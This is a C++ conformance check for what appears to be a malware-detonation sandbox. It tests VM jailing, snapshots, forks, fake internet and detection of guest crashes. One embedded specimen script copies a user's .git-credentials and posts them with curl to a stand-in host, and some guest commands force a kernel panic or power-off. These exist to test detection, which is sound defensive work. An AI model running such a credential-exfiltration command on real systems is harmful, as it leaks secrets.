#include "cli/doctor/conformance.h"

#include <thread>

#include "base/hash.h"
#include "base/text.h"
#include "bench/bench.h"
#include "jobs/detonate/report.h"
#include "server/client/messages/exec.h"
#include "server/client/messages/files.h"
#include "server/client/messages/network.h"

namespace blastcell::cli {
namespace {

using bench::Box;

// Leaves a mark in memory, a mark on the disk, and a process.
constexpr char kLeaveMarks[] = R"(echo memory >/dev/shm/mark; echo disk >/mark; sync
  (while :; do : >/dev/shm/alive; sleep .2; done) >/dev/null 2>&1 &)";
constexpr char kReadMarks[] =
    R"(rm -f /dev/shm/alive; until [ -e /dev/shm/alive ]; do sleep .1; done
  echo 3 >/proc/sys/vm/drop_caches; cat /dev/shm/mark /mark)";
constexpr char kMarks[] = "memory\ndisk";
constexpr char kNoise[] = "head -c 16 /dev/urandom | base64";
constexpr char kSpecimen[] = R"(#!/bin/sh
[ -d /usr/lib/startup ] || exit 2 # Only the lab's guest has this.
cp /home/user/.git-credentials /tmp/decoy
curl -s --data-binary @/tmp/decoy http://doctor.example/
)";

Status Require(bool holds, const auto&... otherwise) {
  return holds ? Status() : Fail(Fault::kLab, otherwise...);
}

Status Prints(const Box& box, const std::string& script, std::string_view expected) {
  const std::string output = TRY(box.Run(script));
  return Require(Trim(output) == expected, "a guest printed \"", Printable(output.substr(0, 200)),
                 "\" in place of \"", Printable(expected), "\"");
}

struct Checks {
  client::Client& api;
  const Progress& progress;

  [[nodiscard]] Expected<Box> Create(api::SandboxRequest request = {}) const {
    request.ttl_seconds = 3600;
    if (!request.from_snapshot.empty()) request.fresh_boot = false;
    return Box(api, TRY(api.Post<api::Sandbox>("/v1/sandboxes", request, progress)).id);
  }

  [[nodiscard]] Expected<api::ExecResult> Exec(const Box& box, const std::string& script,
                                               double seconds) const {
    const api::ExecRequest request{{.cmd = script, .timeout_seconds = seconds}};
    return api.Post<api::ExecResult>(box.path() + "/exec", request);
  }

  [[nodiscard]] Status Jail() const {
    const Box box = TRY(Create());
    const Path vmm = Cat("/proc/", TRY(api.Get<api::Sandbox>(box.path())).pids.at(0));
    const std::string status = TRY(ReadFile(vmm / "status"));
    for (const char* line : {"Seccomp:\t2", "NoNewPrivs:\t1", "CapEff:\t0000000000000000"}) {
      TRY(Require(status.find(line) != std::string::npos, "the VMM's status lacks ", line));
    }
    return Require(Exists(vmm / "root/tmp") && !Exists(vmm / "root/etc"),
                   "the VMM does not have a root folder of its own");
  }

  [[nodiscard]] Status Clock() const {
    const int64_t before = WallMillis() / 1000;
    const Box box = TRY(Create());
    const int64_t time = ParseInteger(Trim(TRY(box.Run("date +%s")))).value_or(0);
    TRY(Require(before - 2 <= time && time <= WallMillis() / 1000 + 2, "the guest's clock is ",
                time - before, " s off"));
    return Require(TRY(box.Run(kNoise)) != TRY(TRY(Create()).Run(kNoise)),
                   "two guests have the same random numbers");
  }

  [[nodiscard]] Status Commands() const {
    const Box box = TRY(Create());
    const api::ExecResult failed = TRY(Exec(box, "echo out; echo err >&2; exit 7", 600));
    TRY(Require(failed.exit_code == 7 && failed.stdout_ == "out\n" && failed.stderr_ == "err\n",
                "a command's output or status was lost"));
    TRY(Require(TRY(Exec(box, "setsid sleep 1000 & sleep 1000", 3)).timed_out,
                "a command outlasted its timeout"));
    return Prints(box, "pgrep -c sleep || :", "0");
  }

  [[nodiscard]] Status Files() const {
    const Box box = TRY(Create());
    const std::string content = RandomBytes(3'000'001);
    const std::string target = client::WithQuery(box.path() + "/fs", api::PathQuery{"/file"});
    TRY(api.Upload<void>("PUT", target, SourceFrom(content)));
    TRY(box.Run("sync; echo 3 >/proc/sys/vm/drop_caches"));
    Hasher back;
    TRY(api.Download(target, [&](std::string_view chunk) {
      back.Add(chunk);
      return Status();
    }));
    return Require(back.Finish() == Sha256(content), "a file came back changed");
  }

  [[nodiscard]] Status Forks() const {
    const Box parent = TRY(Create());
    TRY(parent.Run(kLeaveMarks));
    const Box child(api, TRY(api.Post<api::Forks>(parent.path() + "/fork")).sandbox.id);
    TRY(Prints(child, kReadMarks, kMarks));
    TRY(child.Run("echo changed | tee /dev/shm/mark /mark; sync"));
    TRY(Prints(parent, kReadMarks, kMarks));
    return Require(TRY(parent.Run(kNoise)) != TRY(child.Run(kNoise)),
                   "a fork has its parent's random numbers");
  }

  [[nodiscard]] Status Snapshots() const {
    const Box box = TRY(Create());
    TRY(box.Run(kLeaveMarks));
    for (const char* change : {"/pause", "/resume", "/hibernate", "/wake"}) {
      TRY(api.Post<void>(box.path() + change));
    }
    TRY(Prints(box, kReadMarks, kMarks));
    const std::string snapshot = TRY(box.Snapshot());
    const Expected<Box> restored = Create({.from_snapshot = snapshot});
    TRY(api.Delete("/v1/snapshots/" + snapshot));
    if (!restored) return Failure(restored.error());
    return Prints(*restored, kReadMarks, kMarks);
  }

  [[nodiscard]] Status Internet() const {
    const Box box = TRY(Create());
    TRY(box.Run("curl -fsS -o /dev/null https://doctor.example/"));
    for (const Deadline limit = After(30s); Now() < limit; std::this_thread::sleep_for(100ms)) {
      if (!TRY(api.Get<api::SandboxTraffic>(box.path() + "/network")).http.empty()) return {};
    }
    return Fail(Fault::kLab, "the guest's request was not recorded");
  }

  [[nodiscard]] Status Endings() const {
    for (const auto& [script, words] : {std::pair{"echo c >/proc/sysrq-trigger", "Kernel panic"},
                                        {"busybox poweroff -f", "reboot: "},
                                        {"busybox halt -f", "System halted"}}) {
      const Box box = TRY(Create());
      (void)Exec(box, script, 60);
      const std::string failure =
          TRY(api.Get<api::Sandbox>(box.path())).failure.value_or("running");
      TRY(Require(failure.find(words) != std::string::npos, "after `", script, "`: ", failure));
    }
    return {};
  }

  [[nodiscard]] Status Detonation() const {
    const TempFolder folder = TRY(TempFolder::Create(P_tmpdir));
    const Path sample = folder.path() / "doctor.sh";
    TRY(WriteFile(sample, kSpecimen));
    const auto report = TRY(client::ReadReply<detonate::Report>(
        TRY(bench::RunCli({"detonate", "--json", "--timeout", "600", sample}))));
    TRY(api.Delete("/v1/jobs/" + report.job.value_or("")));
    TRY(Require(report.status == model::Completeness::kComplete,
                "the report is not complete: ", Join(report.problems, "; ")));
    const auto* traffic = std::get_if<model::Traffic>(&report.network);
    return Require(report.verdict == detonate::Verdict::kMalicious && !report.files.empty() &&
                       !report.processes.empty() && traffic != nullptr && !traffic->http.empty(),
                   "the report misses what the specimen did");
  }
};

struct Check {
  const char* name;
  Status (Checks::*run)() const;
  const char* proven;
};

constexpr Check kChecks[] = {
    {"jailed VMM", &Checks::Jail, "it has a filter, no capabilities and none of the host's files"},
    {"clock", &Checks::Clock, "a restored guest has the right time, and its own random numbers"},
    {"commands", &Checks::Commands, "output, status and timeouts work"},
    {"files", &Checks::Files, "a file comes back whole from the guest's disk"},
    {"forks", &Checks::Forks, "a fork has memory, disk and processes, and shares no change"},
    {"restores", &Checks::Snapshots, "a guest outlasts a pause, hibernation and a snapshot"},
    {"fake internet", &Checks::Internet, "it answers and records a request over TLS"},
    {"endings", &Checks::Endings, "a panic, a power-off and a halt are each noticed"},
    {"detonation", &Checks::Detonation, "a specimen that sends a decoy away is traced and judged"}};

}  // namespace

std::vector<HostCheck> CheckConformance(client::Client& api, const Progress& progress) {
  const Checks checks{api, progress};
  if (const auto first = checks.Create(); !first) {
    return {{"first guest", Level::kProblem, first.error().message}};
  }
  std::vector<HostCheck> results;
  for (const Check& check : kChecks) {
    progress(Cat("checking: ", check.name));
    const Status passed = (checks.*check.run)();
    results.push_back(passed ? HostCheck{check.name, Level::kOk, check.proven}
                             : HostCheck{check.name, Level::kProblem, passed.error().message});
  }
  return results;
}

}  // namespace blastcell::cli
